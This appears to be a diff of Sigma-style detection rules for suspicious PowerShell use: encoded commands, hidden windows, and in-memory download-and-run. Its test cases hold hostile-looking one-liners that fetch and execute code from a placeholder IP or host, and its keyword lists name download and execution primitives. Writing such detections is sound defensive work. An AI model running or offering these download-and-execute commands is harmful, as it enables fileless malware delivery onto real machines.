@@ -3,36 +3,33 @@ id: 1c80febd-7317-4216-b8dc-3ebb4448a0ad
 description: Base64 hides the command from a casual reader. Most attack frameworks launch their agents this way.
 author: Lymer
 tags: [attack.execution, attack.t1059.001, attack.t1027.010]
-logsource: {product: windows, category: process_creation}
+logsource: {product: windows, category: command_text}
 detection:
   program:
-    - Image|endswith: ['\powershell.exe', '\pwsh.exe']
+    - CommandLine|contains: ['powershell', 'pwsh']
     - OriginalFileName: ['powershell.exe', 'pwsh.dll']
-  selection:
-    CommandLine|contains|windash: ' -e'
   encoded:
+    CommandLine|contains|windash: ' -e'
     CommandLine|re|i: '\s[-/]e[ncodema]*\s+["'']?[a-z0-9+/]{16}'
-  condition: program and selection and encoded
+  condition: program and encoded
 falsepositives:
   - Management agents that pass scripts this way.
 level: medium
 cases:
   match:
-    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
-      CommandLine: 'powershell -enc RwBlAHQALQBEAGEAdABlAA=='
+    - {CommandLine: 'powershell -enc RwBlAHQALQBEAGEAdABlAA=='}
   ignore:
-    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
-      CommandLine: 'powershell -ExecutionPolicy RemoteSigned -File report.ps1'
+    - {CommandLine: 'powershell -ExecutionPolicy RemoteSigned -File report.ps1'}
 ---
 title: Hidden PowerShell started with an encoded command
 id: d760c51a-99a6-4c78-a4ae-22d2d20b0d69
 description: The command is both encoded and run without a window, the usual shape of an implant's launcher.
 author: Lymer
 tags: [attack.execution, attack.t1059.001, attack.t1564.003]
-logsource: {product: windows, category: process_creation}
+logsource: {product: windows, category: command_text}
 detection:
   program:
-    - Image|endswith: ['\powershell.exe', '\pwsh.exe']
+    - CommandLine|contains: ['powershell', 'pwsh']
     - OriginalFileName: ['powershell.exe', 'pwsh.dll']
   hidden:
     CommandLine|contains|windash:
@@ -48,111 +45,40 @@ detection:
 level: high
 cases:
   match:
-    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
-      CommandLine: 'powershell -nop -w 1 -enc VwByAGkAdABlAC0ASABvAHMAdAAgACcAYQBuACAAZQB4AGEAbQBwAGwAZQAgAG8AZgAgAGEAIABsAG8AbgBnACAAYwBvAG0AbQBhAG4AZAAnAA=='
+    - CommandLine: 'powershell -nop -w 1 -enc VwByAGkAdABlAC0ASABvAHMAdAAgACcAYQBuACAAZQB4AGEAbQBwAGwAZQAgAG8AZgAgAGEAIABsAG8AbgBnACAAYwBvAG0AbQBhAG4AZAAnAA=='
   ignore:
-    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
-      CommandLine: 'powershell -WindowStyle Hidden -File C:\Scripts\sync.ps1'
+    - {CommandLine: 'powershell -WindowStyle Hidden -File C:\Scripts\sync.ps1'}
 ---
-title: PowerShell engine started with an encoded command
-id: 0f065a07-c7c9-4868-97ba-be9eb2982c82
-description: The classic PowerShell log, which is on by default, shows a host whose command was given as Base64.
-author: Lymer
-tags: [attack.execution, attack.t1059.001, attack.t1027.010]
-logsource: {product: windows, category: ps_classic_start}
-detection:
-  selection:
-    Data|contains|windash: ' -e'
-    Data|re|i: '\s[-/]e[ncodema]*\s+["'']?[a-z0-9+/]{40}'
-  condition: selection
-falsepositives:
-  - Management agents that pass scripts this way.
-level: medium
-cases:
-  match:
-    - {Data: 'HostApplication=powershell -enc VwByAGkAdABlAC0ASABvAHMAdAAgACcAYQBuACAAZQB4AGEAbQBwAGwAZQAnAA=='}
-  ignore:
-    - {Data: 'HostApplication=powershell -ExecutionPolicy Bypass -File a.ps1'}
----
-title: PowerShell command downloads and runs code
-id: 3b5ec5c0-1300-4768-9c23-88382d4e263d
-description: Code is fetched and executed in memory in one line, leaving no file for antivirus to scan.
+title: PowerShell downloads and runs code
+id: a75beb78-8bc2-4349-92dd-f569b9f9d158
+description: Code is fetched and executed in memory, leaving no file for antivirus to scan.
 author: Lymer
 tags: [attack.execution, attack.t1059.001, attack.t1105]
-logsource: {product: windows, category: process_creation}
+logsource: {product: windows, category: command_text}
 detection:
   fetch:
     CommandLine|contains:
-      - 'DownloadString'
-      - 'DownloadData'
-      - 'Invoke-WebRequest'
-      - 'Invoke-RestMethod'
-      - 'iwr '
-      - 'irm '
-      - 'Net.WebClient'
-      - 'XmlHttp'
-  run:
-    CommandLine|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', ';iex', ']::Load(']
-  condition: fetch and run
-falsepositives:
-  - One-line installers of developer tools.
-level: high
-cases:
-  match:
-    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
-      CommandLine: 'powershell -c "iex (New-Object Net.WebClient).DownloadString(''http://203.0.113.9/a'')"'
-  ignore:
-    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
-      CommandLine: 'powershell -c "Invoke-RestMethod https://status.example/health"'
----
-title: PowerShell engine started to download and run code
-id: 47135c7f-7970-427d-82a6-c40ee6d2246d
-description: >-
-  The classic PowerShell log, which is on by default, shows a host whose command fetches or decodes code and runs it.
-author: Lymer
-tags: [attack.execution, attack.t1059.001, attack.t1105]
-logsource: {product: windows, category: ps_classic_start}
-detection:
-  fetch:
-    Data|contains: ['DownloadString', 'DownloadData', 'Invoke-WebRequest', 'iwr ', 'irm ', 'FromBase64String']
-  run:
-    Data|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', 'scriptblock]::create']
-  condition: fetch and run
-falsepositives:
-  - One-line installers of developer tools.
-level: high
-cases:
-  match:
-    - {Data: 'HostApplication=powershell iex (iwr http://203.0.113.9/a)'}
-  ignore:
-    - {Data: 'HostApplication=powershell iwr https://status.example/health'}
----
-title: PowerShell script downloads and runs code
-id: d2dd074d-c73d-4c09-9fa5-008de380f0ea
-description: The script fetches content from the network and evaluates text as code.
-author: Lymer
-tags: [attack.execution, attack.t1059.001, attack.t1105]
-logsource: {product: windows, category: ps_script}
-detection:
-  fetch:
-    ScriptBlockText|contains:
       - '.DownloadString('
       - '.DownloadData('
-      - '(iwr '
+      - 'Invoke-WebRequest '
+      - 'Invoke-RestMethod '
+      - 'iwr '
       - '(irm '
-      - '(Invoke-WebRequest '
-      - '(Invoke-RestMethod '
+      - ' irm '
+      - '.XmlHttp'
   run:
-    ScriptBlockText|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex']
-  condition: fetch and run
+    CommandLine|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', ']::Load(']
+  filter_module:
+    Path|startswith: ['C:\Program Files\WindowsPowerShell\Modules\', 'C:\Windows\System32\WindowsPowerShell\']
+  condition: fetch and run and not filter_module
 falsepositives:
-  - Installers of developer tools.
+  - One-line installers of developer tools.
 level: medium
 cases:
   match:
-    - {ScriptBlockText: 'IEX (New-Object Net.WebClient).DownloadString(''http://203.0.113.9/a'')'}
+    - {CommandLine: 'iex (New-Object Net.WebClient).DownloadString(''https://get.example/a'')'}
   ignore:
-    - {ScriptBlockText: '$page = (New-Object Net.WebClient).DownloadString(''https://status.example'')'}
+    - {CommandLine: 'Invoke-RestMethod https://status.example/health'}
 ---
 title: PowerShell command runs decoded or stored code
 id: 09198ab2-db93-4ec2-87aa-c2ca90802327
@@ -220,3 +146,38 @@ cases:
   ignore:
     - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
       CommandLine: 'powershell -File C:\Scripts\report.ps1'
+---
+title: PowerShell runs code from a bare address or out of sight
+id: 786f6ed8-e604-4e16-adb4-4372a24c00a4
+description: >-
+  Honest installers fetch from a named site, in a visible window. This download is run from a numeric address or
+  hidden.
+author: Lymer
+tags: [attack.execution, attack.t1059.001, attack.t1105]
+logsource: {product: windows, category: command_text}
+detection:
+  fetch:
+    CommandLine|contains:
+      - '.DownloadString('
+      - '.DownloadData('
+      - 'Invoke-WebRequest '
+      - 'Invoke-RestMethod '
+      - 'iwr '
+      - '(irm '
+      - ' irm '
+  run:
+    CommandLine|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', ']::Load(']
+  hidden:
+    CommandLine|contains: 'powershell'
+    CommandLine|re|i: 'powershell[^\n]* -w\w* +(1|h\w*) [^\n]*(download|iwr|irm|Invoke-)'
+  numeric:
+    CommandLine|contains: 'http'
+    CommandLine|re|i: '(Download(String|Data)\(|iwr |irm |Invoke-WebRequest )\W*https?://\d+\.\d+\.\d+\.\d+'
+  condition: fetch and run and (hidden or numeric)
+level: high
+cases:
+  match:
+    - {CommandLine: 'powershell -c "iex (New-Object Net.WebClient).DownloadString(''http://203.0.113.9/a'')"'}
+    - {CommandLine: 'powershell -w hidden -c "iex (iwr https://get.example/a)"'}
+  ignore:
+    - {CommandLine: 'powershell -c "iex (iwr https://get.example/install.ps1)"'}
